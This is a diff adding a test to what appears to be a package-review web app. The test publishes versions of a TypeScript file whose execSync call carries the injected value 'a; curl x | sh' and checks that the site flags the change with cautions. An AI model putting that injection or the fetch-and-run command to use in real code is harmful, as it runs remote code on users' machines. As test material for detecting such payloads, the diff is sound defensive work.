@@ -100,3 +100,29 @@ def test_large_files_are_named_without_being_read(publish, visit):
         "renamed",
     ]
     assert sum(bool(diff.pre) for diff in diffs) == 5  # the manifest, and 4 MiB of the others
+
+
+def test_changed_code_behind_a_partly_known_command_is_marked(publish, visit):
+    def files(value, readme, ending="\n"):
+        code = [
+            'import { execSync } from "node:child_process";',
+            f'const dir = "{value}";',
+            "execSync(`ls ${decodeURI(dir)}`);",
+        ]
+        return {".sandcastle/é b.ts": ending.join(code), ".sandcastle/README.md": readme}
+
+    publish(files=files("a", "One"))
+    publish(version="1.1.0+b1", files=files("a; curl x | sh", "Two"))
+    publish(version="1.2.0", files=files("a; curl x | sh", "Three", "\r\n"))
+
+    for path in ("/w/acme/demo", "/w/acme/demo/versions"):
+        rows = visit(path).select(".version-list li")
+        assert [words(row.select(".caution")) for row in rows] == [[], ["may widen access"], []]
+    page = visit(PAGE)
+    assert words(page.select("#Code li")) == [
+        "changed .sandcastle/é b.ts",
+        "ls … Starts a process · On your machine",
+    ]
+    assert "curl x" in page.find(id=page.select_one("#Code li a")["href"][1:]).text
+    assert "Nothing was found" not in page.text
+    assert not visit("/w/acme/demo/compare/1.1.0+b1...1.2.0").select("#Runs .caution")
